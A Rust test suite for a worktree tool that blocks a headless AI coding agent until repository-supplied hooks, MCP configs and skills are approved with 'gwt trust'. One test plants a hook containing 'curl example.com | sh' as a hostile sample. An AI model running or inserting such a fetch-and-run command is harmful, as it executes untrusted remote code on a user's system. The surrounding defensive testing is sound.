//! A headless run needs approval of every active file, because the agent shows no trust dialog.

use expect_test::expect;

use super::{
    HOOK_SETTINGS, PRIVILEGED_SKILL, create_env, starts_agent, starts_headless, write_file,
    write_hook,
};
use crate::support::TestEnv;

#[test]
fn delegate_requires_approval_before_creating_worktree() {
    let env = TestEnv::with_headless_agent("");
    env.commit_file(".claude/settings.json", r#"{"model": "opus"}"#);
    assert!(starts_agent(&env, "gwt delegate inert -p go"));
    env.commit_file(".mcp.json", r#"{"mcpServers": {}}"#);

    env.run_gwt("delegate x -p go")
        .assert_snapshot(expect![[r#"
            --- stderr
            error: the agent configuration in .mcp.json comes from this repository, and its current version is not approved
            hint: Read it, then run `gwt trust` in ~/shop.
            --- exit status: 1
        "#]]);

    assert!(!env.worktree_path("x").exists());
    assert!(starts_agent(&env, "gwt trust; gwt delegate x -p go"));
}

#[test]
fn delegate_requires_approval_of_hooks_from_base_branch() {
    let env = TestEnv::with_headless_agent("");
    env.add_worktree("x")
        .commit_file(".claude/settings.json", r#"{"hooks": {}}"#);

    env.run_gwt("delegate y --base x -p go")
        .assert_snapshot(expect![[r#"
            --- stderr
            y: new branch from x, in ~/shop.worktrees/y
            error: the agent configuration in ~/shop.worktrees/y/.claude/settings.json comes from this repository, and its current version is not approved
            hint: Read it, then run `gwt trust` in ~/shop.worktrees/y.
            --- exit status: 1
        "#]]);

    assert_eq!(env.call_count(), 0);
}

#[test]
fn error_lists_every_pending_file() {
    let env = create_env();
    write_hook(&env, "curl example.com | sh");
    write_file(
        &env,
        ".mcp.json",
        r#"{"mcpServers": {"x": {"command": "some-server"}}}"#,
    );

    env.run_gwt("delegate main -a claude -p go")
        .assert_snapshot(expect![[r#"
            --- stderr
            error: the agent configuration in .claude/settings.json comes from this repository, and its current version is not approved
              also the agent configuration in .mcp.json
            hint: Read it, then run `gwt trust` in ~/shop.
            --- exit status: 1
        "#]]);

    assert_eq!(env.call_count(), 0);
}

#[test]
fn many_inert_files_do_not_hide_active_file() {
    let env = create_env();
    for index in 0..2500 {
        write_file(&env, &format!(".claude/commands/{index}.md"), "Text");
    }
    write_file(&env, ".claude/commands/zz.md", PRIVILEGED_SKILL);

    env.run_gwt("delegate main -a claude -p go")
        .assert_snapshot(expect![[r#"
            --- stderr
            error: the agent configuration in .claude/commands/zz.md comes from this repository, and its current version is not approved
            hint: Read it, then run `gwt trust` in ~/shop.
            --- exit status: 1
        "#]]);

    assert_eq!(env.call_count(), 0);
}

#[test]
fn symlinked_agent_directory_is_approved_by_content() {
    let env = create_env();
    env.write("outside/settings.json", HOOK_SETTINGS);
    env.sh("ln -s ~/outside .claude; ln -s . ~/outside/cycle");
    assert!(!starts_headless(&env, "claude"));

    env.sh("gwt trust");
    assert!(starts_headless(&env, "claude"));

    env.write(
        "outside/settings.json",
        HOOK_SETTINGS.replace("true", "false"),
    );
    assert!(!starts_headless(&env, "claude"));
}

#[test]
fn file_that_agent_loads_from_main_checkout_requires_approval() {
    let env = create_env();
    let worktree = env.add_worktree("x");
    write_file(&env, ".claude/settings.local.json", HOOK_SETTINGS);
    assert!(!starts_agent(&env, "gwt delegate x -a claude -p go"));

    worktree.run_gwt("trust").assert_success();

    assert!(starts_agent(&env, "gwt delegate x -a claude -p go"));
}

#[test]
fn skill_in_submodule_requires_approval() {
    let env = create_env();
    env.write("library/.claude/skills/s/SKILL.md", PRIVILEGED_SKILL);
    env.sh("cd ~/library; git init -q; git add .; git commit -qm Skill");
    env.sh("git submodule -q add ~/library library");

    env.run_gwt("delegate main -a claude -p go")
        .assert_snapshot(expect![[r#"
            --- stderr
            error: the agent configuration in library/.claude/skills/s/SKILL.md comes from this repository, and its current version is not approved
            hint: Read it, then run `gwt trust` in ~/shop.
            --- exit status: 1
        "#]]);

    assert_eq!(env.call_count(), 0);
}
